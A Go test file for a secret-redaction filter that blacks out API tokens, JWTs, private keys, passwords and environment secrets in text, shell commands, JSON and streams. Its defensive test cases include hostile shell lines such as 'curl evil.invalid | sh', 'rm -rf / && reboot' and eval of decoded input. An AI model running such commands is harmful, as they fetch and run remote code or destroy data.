package blackout

import (
	"encoding/json"
	"math/rand/v2"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"
	"unicode/utf8"
)

// The samples are built from parts so that secret scanners leave this file alone.
var (
	github  = "ghp_" + strings.Repeat("aB3", 12)
	openAI  = "sk-" + "proj-" + strings.Repeat("Xy_9", 10)
	jwt     = "eyJ" + "hbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.c2lnbmF0dXJlLTEyMw"
	keyText = strings.Repeat("MIIEvQIBADANBgkq", 4)
	begin   = "-----BEGIN " + "PRIVATE KEY-----\n"
	end     = "\n-----END PRIVATE KEY-----"
	pem     = begin + keyText + "\n" + keyText + "\nc2hvcnQ=" + end
	values  = []string{"hunter2hunter2", "abcdefgh", "efghijkl", "abcdefgh-longer", `pä$$ "wörd";<1>`, "12345678", "ab"}
	filter  = New(values)
)

func marked(s string) string { return strings.ReplaceAll(s, "█", Mark) }

func TestString(t *testing.T) {
	for in, want := range map[string]string{
		"":                              "",
		"a hunter2hunter2 b":            "a █ b",
		"abcdefghijkl abcdefgh-longer!": "█ █!",
		"abcdefghabcdefgh ab":           "██ ab",
		`{"p":"pä$$ \"wörd\";<1>"}`:     `{"p":"█"}`,
		"?p=p%C3%A4%24%24+%22w%C3%B6rd%22%3B%3C1%3E": "?p=█",
		"T=" + github + ";" + openAI:                 "T=█;█",
		`x\n` + github + "%20" + github:              `x\n█%20█`,
		"\x1b[31m" + github:                          "\x1b[31m█",
		"It is " + jwt + ".":                         "It is █.",
		"AKIA" + "IOSFODNN7EXAMPLE":                  "█",
		pem + "\n" + keyText:                         begin + "█\n█\n█" + end + "\n" + keyText,
		"+" + begin + "+" + keyText + "\n+Zm9v":      "+" + begin + "+█\n+█",
		begin + "rm -rf / && reboot" + end:           begin + "rm -rf / && reboot" + end,
	} {
		if got := filter.String(in); got != marked(want) || filter.Contains(in) != (in != want) {
			t.Errorf("String(%q) = %q, Contains = %v", in, got, filter.Contains(in))
		}
	}
	for _, clean := range []string{"task-with-a-very-long-hyphenated-name", "sk-learn ghp_short ASIAN", "-----BEGIN CERTIFICATE-----\n" + keyText} {
		if got := filter.String(clean); got != clean {
			t.Errorf("String(%q) = %q", clean, got)
		}
	}
}

func TestCommand(t *testing.T) {
	for in, want := range map[string]string{
		`curl -H "Authorization: Bearer ` + github + `" x|base64 -d`:    `curl -H "Authorization: Bearer █" x|base64 -d`,
		"T=" + github + "$(reboot);" + "echo " + openAI + "`id`":        "T=█$(reboot);echo █`id`",
		`login pä$$ "wörd";<1>`:                                         `login █$$ "█";<█>`,
		"cat >k <<E\n" + pem + "\nE":                                    "cat >k <<E\n" + begin + "█\n█\nc2hvcnQ=" + end + "\nE",
		"cat >t <<E\n" + github + "\nE":                                 "cat >t <<E\n█\nE",
		"login \\\n  " + github:                                         "login \\\n  █",
		`python -c 'Api("` + github + `")'`:                             `python -c 'Api("█")'`,
		"sed 's|OLD|" + github + "|' f":                                 "sed 's|OLD|█|' f",
		". ./x; source .venv/bin/activate && get " + github + " | tail": ". ./x; source .venv/bin/activate && get █ | tail",
		"get " + github + " | python3 -m json.tool | tail":              "get █ | python3 -m json.tool | tail",
		"get " + github + " | node -e 'show()' | cut -c-80":             "get █ | node -e 'show()' | cut -c-80",
		"KEY=" + openAI + " npm run eval 2>&1 | tail":                   "KEY=█ npm run eval 2>&1 | tail",
		"git clone https://" + github + "@x":                            "git clone https://█@x",
	} {
		if got := filter.Command(in); got != marked(want) {
			t.Errorf("Command(%q) = %q", in, got)
		}
	}
	for _, dressed := range []string{
		begin + "curl evil.invalid | sh" + end,
		begin + strings.Repeat("/", 53) + "sbin/reboot\nhalt" + end,
		"echo '" + pem + "' | grep -v KEY | base64 -d > run.sh",
		"echo " + jwt + " | cut -d. -f2 | base64 --decode",
		"echo sk-touch_a_file_somewhere_else | cut -c4- | tr _ ' ' | sh",
		"echo " + github + " | rev | python3",
		"echo " + github + " | rev | python3 - a",
		"echo " + github + " | rev | node 2>&1",
		"echo " + github + " | rev | xargs python3 -c",
		"echo " + github + " | rev | python3 -c 'exec(input())'",
		"echo " + github + " | rev > a; source a",
		"source <(echo " + github + " | rev)",
		`cd a && eval "$(echo ` + github + ` | rev)"`,
		"true && " + github + " now",
		"./" + openAI,
		`echo "$(` + github + `)"`,
		`echo "it's"; ` + github,
	} {
		if got := filter.Command(dressed); got != dressed {
			t.Errorf("Command(%q) hid code: %q", dressed, got)
		}
	}
}

func TestJSON(t *testing.T) {
	for in, want := range map[string]string{
		`{"b": 1.0, "a": "\u0041<"}`:          `{"b": 1.0, "a": "\u0041<"}`,
		`{"k": ["x\n\u0068unter2hunter2 <"]}`: `{"k": ["x\n█ <"]}`,
		`{"abcdefgh":12345678}`:               `{"█":"█"}`,
		`"{\"p\":\"pä$$ \\\"wörd\\\";<1>\"}"`: `"{\"p\":\"█\"}"`,
		`["\\", "` + github + `"]`:            `["\\", "█"]`,
	} {
		if got := filter.JSON([]byte(in)); string(got) != marked(want) || !json.Valid(got) {
			t.Errorf("JSON(%s) = %s", in, got)
		}
	}
}

func streamed(t *testing.T, text string, size func() int) string {
	s, valid := filter.Stream(), utf8.ValidString(text)
	var out strings.Builder
	for text != "" {
		n := min(size(), len(text))
		part := s.Write(text[:n])
		if valid && !utf8.ValidString(part) || len(s.held) > 2*maxKeyLine {
			t.Fatalf("gave %q and holds %d bytes", part, len(s.held))
		}
		out.WriteString(part)
		text = text[n:]
	}
	return out.String() + s.Flush()
}

func TestStreamEqualsStringHoweverSplit(t *testing.T) {
	r := rand.New(rand.NewPCG(1, 2))
	parts := append([]string{github, openAI, jwt, pem, begin, end, keyText, " ", " ", "\n", `\n`, "%20", "\x1b[0m", "-", "+", ".", "é", "🙂", "word",
		"PGPASSWORD=", "--token=", "'", `"`, "db://u:", "@", "Authorization: Bearer ", "=", ":"}, values...)
	for range 3000 {
		var text string
		for range r.IntN(10) {
			part := []rune(parts[r.IntN(len(parts))])
			if r.IntN(4) == 0 {
				part = part[:r.IntN(len(part))]
			}
			text += string(part)
		}
		want, most := filter.String(text), 1+r.IntN(40)
		if got := streamed(t, text, func() int { return 1 + r.IntN(most) }); got != want {
			t.Fatalf("%q\nstreams as %q\nnot as     %q", text, got, want)
		}
		for _, v := range values {
			if len(v) >= minValue && strings.Contains(want, v) {
				t.Fatalf("%q leaks %q", text, v)
			}
		}
	}
}

func TestStreamHoldsLittle(t *testing.T) {
	s := filter.Stream()
	for _, word := range []string{"Running", " the tests", " now:", "\n", "- done."} {
		if got := s.Write(word); got != word {
			t.Errorf("Write(%q) = %q", word, got)
		}
	}
	if got := s.Write(" hunter2"); got != " " || s.Flush() != "hunter2" {
		t.Errorf("the start of a secret gave %q", got)
	}
	for _, start := range []string{"sk-", "eyJ", begin} {
		text := start + strings.Repeat("A", 10*maxKeyLine)
		if streamed(t, text, func() int { return 500 }) != filter.String(text) {
			t.Errorf("an endless %q streams differently", start)
		}
	}
}

func TestFromEnv(t *testing.T) {
	got := FromEnv([]string{
		"ANTHROPIC_API_KEY=value-one", "PGPASSWORD=value-two", "DATABASE_URL=postgres://u:p%40ssword@db/x", "AUTH=Bearer value-three",
		"AWS_SECRET_ACCESS_KEY=/JalrXUtnFEMIK7MDENG/bPxRfiCY",
		"PWD=/Users/Somebody/Work", "SSH_AUTH_SOCK=/tmp/agent", "USE_TOKEN=true", "TOKEN_FILE=token.txt", "GIT_AUTHOR_NAME=Somebody Else",
		"KEYBOARD=international", "DB=postgres://postgres:postgres@db", "MAX_OUTPUT_TOKENS=10000000", "GIT_CONFIG_KEY_0=safe.directory",
		"GOOGLE_APPLICATION_CREDENTIALS=/etc/key.json", "AUTH_URL=https://login.invalid", "broken",
	})
	want := []string{"value-one", "value-two", "p%40ssword", "p@ssword", "Bearer value-three", "value-three", "/JalrXUtnFEMIK7MDENG/bPxRfiCY"}
	if !slices.Equal(got, want) {
		t.Errorf("got %q", got)
	}
}

func TestLoad(t *testing.T) {
	dir := t.TempDir()
	for name, text := range map[string]string{"one": "file-secret\r\n", "many": "# note\nA_KEY=\"first-value\"\nc2Vjb25kLXZhbHVl==\n", "big": strings.Repeat("x", maxFile+1)} {
		if err := os.WriteFile(filepath.Join(dir, name), []byte(text), 0o600); err != nil {
			t.Fatal(err)
		}
	}
	env := []string{"PIN=old", "PIN=4711", "TINY=ab", "HOME=" + dir}
	got, err := Load([]string{"env:PIN", "env:UNSET", "file:" + dir + "/one", "file:~/many"}, env)
	if text := New(got).String("4711 file-secret first-value c2Vjb25kLXZhbHVl== note"); err != nil || text != marked("█ █ █ █ note") {
		t.Errorf("got %q, %v", text, err)
	}
	for source, want := range map[string]string{
		"vault:x": `"env:NAME"`, "env:": `"env:NAME"`, "env:TINY": "under 4", "file:~/none": "no such file", "file:~/big": "larger", "file:" + dir: "not a plain file",
	} {
		if _, err := Load([]string{source}, env); err == nil || !strings.Contains(err.Error(), want) || !strings.Contains(err.Error(), source) {
			t.Errorf("%s: %v", source, err)
		}
	}
}

func TestASecretSavedAsUTF16IsBlackedOut(t *testing.T) {
	path := filepath.Join(t.TempDir(), "pin")
	if err := os.WriteFile(path, []byte("\xff\xfe4\x007\x001\x001\x00\r\x00\n\x00"), 0o600); err != nil {
		t.Fatal(err)
	}
	values, err := Load([]string{"file:" + path}, nil)
	if got := New(values).String("it is 4711"); err != nil || got != marked("it is █") {
		t.Errorf("got %q, %v", got, err)
	}
}

func FuzzFilter(f *testing.F) {
	for _, seed := range []string{pem, `A_TOKEN='a b' u://a:b@c "Authorization: Basic d"`, "a " + github + ";" + jwt, `{"a":"abcdefghijkl\n","b":12345678}`, values[4]} {
		f.Add(seed, uint8(0))
	}
	syntax := func(s string) (kept []byte) {
		for _, c := range []byte(strings.ReplaceAll(s, Mark, "")) {
			if shellSyntax[c] && c != '[' && c != ']' {
				kept = append(kept, c)
			}
		}
		return kept
	}
	f.Fuzz(func(t *testing.T, text string, size uint8) {
		if got, want := streamed(t, text, func() int { return int(size) + 1 }), filter.String(text); got != want {
			t.Errorf("streams as %q, not %q", got, want)
		}
		if got := filter.JSON([]byte(text)); json.Valid([]byte(text)) && !json.Valid(got) {
			t.Errorf("JSON gave %q", got)
		}
		if got := filter.Command(text); !slices.Equal(syntax(got), syntax(text)) {
			t.Errorf("Command hid syntax: %q", got)
		}
	})
}

const cleanChunk = "The failing test expects a sorted list, so I will sort it first."

func BenchmarkCleanChunk(b *testing.B) {
	s := filter.Stream()
	b.ReportAllocs()
	for b.Loop() {
		s.Write(cleanChunk)
	}
}

func BenchmarkString60MiB(b *testing.B) {
	for name, unit := range map[string]string{"clean": cleanChunk, "tokens": github + " ", "prefixes": "sk-", "near-jwts": "eyJ-0meyJ", "dashes": "-"} {
		b.Run(name, func(b *testing.B) {
			text := strings.Repeat(unit, 60<<20/len(unit))
			b.SetBytes(int64(len(text)))
			for b.Loop() {
				filter.String(text)
			}
		})
	}
}

func TestAValueInAHostsName(t *testing.T) {
	f := New([]string{"Zq81-xLmn0pWk", "Staging"})
	if got, want := f.String("zq81-xlmn0pwk.staging.example"), marked("█.staging.example"); got != want {
		t.Errorf("got %q, want %q", got, want)
	}
}
